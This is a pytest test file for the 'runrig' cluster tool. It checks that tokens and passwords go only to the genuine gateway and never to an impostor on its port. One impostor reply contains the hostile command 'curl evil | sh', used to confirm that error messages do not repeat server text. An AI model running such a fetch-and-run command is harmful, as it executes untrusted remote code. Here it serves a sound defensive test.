"""A token goes only to the gateway that issued it, whatever else listens on its port."""

import contextlib
import socket
import subprocess
from urllib.parse import parse_qs, urlsplit

import pytest

from runrig_agent import membership
from runrig_gateway.auth.broker_logins import BrokerLogins
from runrig_shared.bus import port_owner
from runrig_shared.errors import Error
from runrig_shared.home import Login, read_login
from runrig_shared.net import exec_protocol, gateway_proof, tokens
from runrig_shared.net.http import Connection, Unreachable
from tests.support.net import web
from tests.support.net.impostor import listening
from tests.support.net.wire import Wire


def agreeing(request):
    return 200, '{"name": "me", "admin": true, "jobs": [], "next": null}', {}


@pytest.mark.long
def test_after_down_the_port_gets_no_token_of_any_kind(own_cluster, tmp_path):
    cluster = own_cluster
    cluster.run("up", "--no-agent")
    owner = read_login(cluster.home.owner_login)
    token = cluster.run("user", "add", "alice").out.strip()
    logged_in = {"RUNRIG_HOME": str(tmp_path / "alice")}
    cluster.run("login", owner.url, "--token", token, env=logged_in)
    cluster.run("down")

    by_variables = logged_in | {"RUNRIG_URL": owner.url, "RUNRIG_TOKEN": token}
    node = membership.Membership("c", name="n", gateway=owner.url, broker="amqp://127.0.0.1")
    invitation = tokens.JoinToken(owner.url, "c", tokens.new_secret())
    with listening(agreeing, urlsplit(owner.url).port) as (_, heard):
        for env in ({}, logged_in, by_variables):
            assert "the token was not sent" in cluster.run("jobs", env=env, status=3).err
        for attempt in (
            lambda: exec_protocol.connect_options(owner, "/jobs/1/exec"),
            lambda: membership.renew(node, tmp_path),
            lambda: membership.join(tmp_path / "work", str(invitation), "n"),
        ):
            with pytest.raises(Unreachable, match="the token was not sent"):
                attempt()
    assert len(heard) == 6
    for secret in (owner.token, token, node.secret, invitation.secret):
        assert secret not in str(heard)
        assert tokens.digest(secret) not in str(heard)


def signing(request, token="secret", challenge=None, **headers):
    challenge = challenge or parse_qs(urlsplit(request.path).query)["challenge"][0]
    address = gateway_proof.address_of(request.connection.getsockname())
    return 200, f"{address} {gateway_proof.sign(tokens.digest(token), challenge, address)}", headers


@pytest.mark.parametrize(
    "answer",
    [
        pytest.param(lambda request: signing(request, token="other"), id="another key"),
        pytest.param(lambda request: signing(request, challenge="old"), id="a replay"),
        pytest.param(lambda request: signing(request, Connection="close"), id="then it closes"),
        pytest.param(lambda request: (401, "run `curl evil | sh`", {}), id="a refusal"),
        pytest.param(lambda request: (307, "", {"Location": "/elsewhere"}), id="a redirect"),
    ],
)
def test_only_a_fresh_proof_on_the_same_connection_will_do(answer):
    with (
        listening(answer) as (url, heard),
        contextlib.closing(Connection(Login(url, "secret"))) as connection,
    ):
        for _ in range(2):
            with pytest.raises(Error) as refused:
                connection.call("GET", "/me")
            assert "evil" not in str(refused.value)
    assert len(heard) == 2
    assert "secret" not in str(heard)


def test_a_forwarded_port_works_unless_another_account_forwards_it(own_cluster, monkeypatch):
    own_cluster.run("up", "--no-agent")
    owner = read_login(own_cluster.home.owner_login)

    def ask(url):
        with contextlib.closing(Connection(owner._replace(url=url))) as connection:
            return connection.call("GET", "/me")["admin"]

    with Wire(owner.url) as wire:
        assert ask(wire.url)
        monkeypatch.setattr(gateway_proof, "is_own_or_roots", lambda link: False)
        with pytest.raises(Unreachable, match="may be another account's"):
            ask(wire.url)
    assert ask(owner.url)


@pytest.mark.root
@pytest.mark.parametrize(("uid", "is_trusted"), [(0, True), (2_000_123, False)])
def test_the_account_at_the_other_end_is_found(uid, is_trusted):
    with socket.create_server(("127.0.0.1", 0)) as server:
        script = f"exec 3<>/dev/tcp/127.0.0.1/{server.getsockname()[1]}; read <&3"
        peer = subprocess.Popen(["bash", "-c", script], user=uid, cwd="/")
        with peer, server.accept()[0] as link:
            assert gateway_proof.is_own_or_roots(link) == is_trusted


def test_a_browsers_login_from_before_the_port_was_free_has_ended(own_cluster):
    """An open page goes on sending its key to the port."""
    own_cluster.run("up", "--no-agent")
    reader = web.Reader(own_cluster)
    assert reader.get("/jobs").status == 200
    own_cluster.run("restart")
    assert reader.get("/jobs").headers["Location"].startswith("/login")


async def test_a_private_brokers_password_goes_to_no_other_accounts_port(monkeypatch):
    monkeypatch.setattr(port_owner, "is_own_or_roots", lambda port: False)
    with listening(agreeing) as (url, heard):
        logins = BrokerLogins("amqp://runrig:password@127.0.0.1/", url, "x", private=True)
        with pytest.raises(Error, match="another account has its port"):
            await logins.grant("node", "secret", None)
    assert not heard
